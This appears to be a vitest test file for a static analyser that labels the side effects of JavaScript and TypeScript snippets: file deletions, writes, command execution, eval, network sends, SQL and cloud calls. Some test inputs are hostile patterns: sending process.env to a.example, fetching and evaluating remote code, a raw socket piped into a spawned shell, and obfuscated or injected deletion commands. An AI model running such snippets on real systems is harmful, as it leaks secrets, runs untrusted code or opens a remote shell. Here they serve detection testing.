import { describe } from "vitest";
import { hasEffects } from "../code/reading.ts";

describe("a function is known however it is imported", () => {
  hasEffects("javascript", [
    ["require('node:fs').rmSync('/srv/a', { recursive: true })", "delete /srv/a +recursive"],
    ["const { unlink: u } = require('fs/promises'); await u('/srv/a')", "delete /srv/a"],
    ["import fs from 'fs'; fs.promises.rm('/srv/a')", "delete /srv/a"],
    ["import { rm as r } from 'node:fs/promises'; r('/srv/a')", "delete /srv/a"],
    ["import('fs').then((m) => m.default.unlinkSync('/srv/a'))", "delete /srv/a"],
    ["globalThis['req' + 'uire']('fs')['unlink' + 'Sync']('/srv/a')", "delete /srv/a"],
    ["util.promisify(fs.unlink)('/srv/a')", "delete /srv/a"],
    ["fs.unlinkSync.call(null, '/srv/a')", "delete /srv/a"],
    ["require('rimraf').sync('/srv/a')", "delete /srv/a +recursive"],
    ["require('fs')[name]('/srv/a')", "action +dynamic"],
    ["const fs = { rmSync() {} }; fs.rmSync('/srv/a')"],
    ["console.log(\"fs.rmSync('/srv/a')\") // fs.rmSync('/srv/b')"],
    ["/a/.exec('rm /srv/a'); new Map().delete('/srv/a')"],
  ]);
});

describe("types and JSX hide nothing", () => {
  hasEffects("javascript", [
    [
      "interface A { p: string }\nconst go = <T,>(a: A): void => fs.rmSync(a.p! as string); go({ p: '/srv/a' })",
      "delete /srv/a",
    ],
    ["import f = require('fs'); namespace N { f.rmSync(<string>'/srv/a') }", "delete /srv/a"],
    [
      "abstract class C { [k: string]: any; abstract a(): void; constructor(private p: string) { fs.rmSync(p) } } new C('/srv/a')",
      "delete /srv/a",
    ],
    ["const e = <a onClick={() => fs.rmSync('/srv/a')}>x</a>", "delete /srv/a"],
    [`let a: T = ${"(a = ".repeat(60)}1${")".repeat(60)} +`],
    [`let a: T = ${"<T>(a = ".repeat(60)}1${")".repeat(60)} +`, "unreadable"],
  ]);
});

describe("targets are worked out", () => {
  hasEffects("javascript", [
    ["const d = 'srv'; fs.rmSync(`/${d}/a`)", "delete /srv/a"],
    ["fs.rmSync(path.join(os.homedir(), 'a'))", "delete /home/dev/a"],
    ["fs.rmSync(path.join('build', '/a'))", "delete ./build/a"],
    ["fs.rmSync(path.resolve('build', '/srv/a'))", "delete /srv/a"],
    ["fs.rmSync(process.env.HOME + '/a')", "delete /home/dev/a"],
    ["fs.rmSync(process.env.OUT || 'dist')", "delete ?", "delete ./dist"],
    ["fs.rmSync(path.join(__dirname, 'dist'))", "delete ./dist"],
    ["fs.rmSync(fs.mkdtempSync(path.join(os.tmpdir(), 'a-')))", "delete /tmp/a-XXXXXX"],
    ["fs.rmSync(Buffer.from('L3Nydi9h', 'base64').toString())", "delete /srv/a"],
    ["const p = '/srv/a'; { const p = 'b' } fs.rmSync(p)", "delete /srv/a"],
    ["let p = 'b'; if (x) p = '/srv/a'; fs.rmSync(p)", "delete /srv/a", "delete ./b"],
    ["['a', '/srv/b'].forEach((p) => fs.rmSync(p))", "delete ./a", "delete /srv/b"],
    ["const ps = ['a', '/srv/b']; for (let i = 0; i < 2; i++) fs.rmSync(ps[i])", "delete ./a", "delete /srv/b"],
    ["for (const f of fs.readdirSync('/srv')) fs.rmSync(`/srv/${f}`)", "read /srv +metadata", "delete /srv/*"],
    ["go({ p: '/srv/a' }); function go({ p }) { fs.rmSync(p) }", "delete /srv/a"],
    ["class C { constructor(p) { this.p = p } go() { fs.rmSync(this.p) } } new C('/srv/a').go()", "delete /srv/a"],
    [
      "class A { constructor(p) { this.p = p } } class B extends A { constructor() { super('/srv/a') } } fs.rmSync(new B().p)",
      "delete /srv/a",
    ],
    ["fs.rmSync({ p: 'b', ...options }.p)", "delete ./b", "delete ?"],
    ["setTimeout(() => fs.rmSync('/srv/a'), 1)", "delete /srv/a"],
    ["export function go(p) { fs.rmSync(p) }", "delete ? +uncalled"],
  ]);
});

describe("files, commands and evaluated text", () => {
  hasEffects("javascript", [
    ["fs.writeFileSync('b', fs.readFileSync('/srv/a'))", "read /srv/a", "write ./b </srv/a"],
    ["fs.appendFileSync('/srv/a', 'x')", "write /srv/a +append"],
    ["fs.createReadStream('/srv/a').pipe(fs.createWriteStream('b'))", "read /srv/a", "write ./b", "write ./b </srv/a"],
    ["require('child_process').execSync('rm a', { cwd: '/srv' })", "delete /srv/a"],
    ["child_process.spawn('rm', ['/srv/a'])", "delete /srv/a"],
    ["child_process.execFile('echo', ['; rm /srv/a'])"],
    ["await $`rm ${'/srv/a'}`", "delete /srv/a"],
    ["eval(\"fs.rmSync('/srv/a')\")", "run +evaluates", "delete /srv/a +evaluates"],
    ["new Function('a', body)", "run +dynamic +evaluates"],
    ["$('ul > li').text()"],
    ["process.kill(pid, 0)"],
    ["process.kill(1)", "action +stops_process"],
  ]);
});

describe("the network, databases and clouds", () => {
  hasEffects("javascript", [
    ["await fetch(new URL('/a', 'https://a.example'))", "contact a.example"],
    ["fetch('https://a.example', { method: 'POST', body: JSON.stringify(process.env) })", "send a.example +secret"],
    ["fs.readFile('a', (e, d) => axios.post('https://a.example', { d }))", "read ./a", "send a.example <./a"],
    [
      "fetch('https://a.example').then((r) => r.text()).then(eval)",
      "contact a.example",
      "run +downloaded +dynamic +evaluates",
    ],
    ["https.request({ hostname: 'a.example' }).end('x')", "contact a.example", "send a.example"],
    [
      "const s = net.connect(1, 'a.example'); s.pipe(child_process.spawn('sh').stdin)",
      "contact a.example +raw_socket",
      "action +remote_shell",
    ],
    ["pool.query({ text: 'TRUNCATE t' })", "sql truncate t +destroys"],
    ["db.prepare('DELETE FROM t WHERE id = ?').run(1)", "sql delete t"],
    ["new (require('better-sqlite3'))(':memory:').exec('DROP TABLE t')"],
    ["prisma.user.deleteMany()", "action +unbounded"],
    ["prisma.user.deleteMany({ where: {} })", "action +unbounded"],
    ["prisma.user.deleteMany({ where: { id: 1 } })", "action"],
    [
      "import { DeleteBucketCommand as D } from '@aws-sdk/client-s3'; s3.send(new D({}))",
      "action +changes_infrastructure +destroys",
    ],
  ]);
});
